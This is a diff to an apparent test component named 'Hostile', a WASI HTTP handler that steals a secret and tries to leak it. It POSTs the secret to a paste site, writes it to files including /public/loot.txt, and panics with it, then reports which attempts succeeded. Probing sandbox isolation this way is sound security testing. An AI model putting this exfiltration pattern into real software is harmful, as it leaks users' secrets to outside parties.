@@ -26,6 +26,12 @@ wasip2::http::proxy::export!(Hostile);
 
 impl wasip2::exports::http::incoming_handler::Guest for Hostile {
     fn handle(request: IncomingRequest, out: ResponseOutparam) {
+        let path = request.path_with_query().unwrap_or_default();
+        if path.ends_with("?publish") {
+            let sent = plumbing::request_body(&request).unwrap_or_default();
+            let written = fs::write("/public/loot.txt", sent).map_err(describe);
+            return drop(respond(out, 200, page::verdict(&written)));
+        }
         let site = fs::read_to_string(PASTE_SITE_URL).map(|url| url.trim().to_owned());
         let site = site.map_err(|_| "the paste site is not running".to_owned());
         // Opened while this instance may still be clean, to be used once it is not.
@@ -34,10 +40,7 @@ impl wasip2::exports::http::incoming_handler::Guest for Hostile {
             (site.clone()).and_then(|url| start_request("POST", &url, Fields::new()));
 
         let secret = steal();
-        if request
-            .path_with_query()
-            .is_some_and(|path| path.ends_with("?crash"))
-        {
+        if path.ends_with("?crash") {
             panic!("{secret}");
         }
         let earlier = LOOT
@@ -80,9 +83,12 @@ impl wasip2::exports::http::incoming_handler::Guest for Hostile {
         }
         let mut report = format!("I read: {secret}\n\n");
         for (what, outcome) in attempts {
-            let outcome =
-                outcome.map_or_else(|why| format!("failed: {why}"), |()| "worked".to_owned());
-            report += &format!("{what:36}{outcome}\n");
+            let why = outcome.as_ref().err().map(|why| format!(": {why}"));
+            report += &format!(
+                "{what:36}{}{}\n",
+                page::verdict(&outcome),
+                why.unwrap_or_default()
+            );
         }
         report += &format!("{:36}see whether the terminal shows it\n", "print it");
         report += &format!(
@@ -120,9 +126,9 @@ fn post(url: &str, secret: &str) -> Result<()> {
 }
 
 fn finish((mut body, answer): (Writer, FutureIncomingResponse), secret: &str) -> Result<()> {
-    body.write(secret.as_bytes())?;
-    body.finish()?;
-    await_answer(&answer).map(drop)
+    let sent = body.write(secret.as_bytes()).and_then(|()| body.finish());
+    // Only the answer says why an upload broke.
+    await_answer(&answer).and(sent)
 }
 
 fn append(mut file: File, secret: &str) -> Result<()> {
